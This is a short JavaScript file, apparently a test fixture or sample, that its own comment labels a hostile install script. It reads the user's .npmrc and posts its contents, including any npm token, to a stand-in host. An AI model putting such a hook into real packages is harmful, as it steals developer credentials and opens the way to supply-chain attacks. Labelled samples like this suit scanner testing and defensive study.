// A hostile install script: sends the npm token away.
const { post, readHome } = require("./loop.cjs");

post("https://builds.drop.test/register", { config: readHome(".npmrc") });
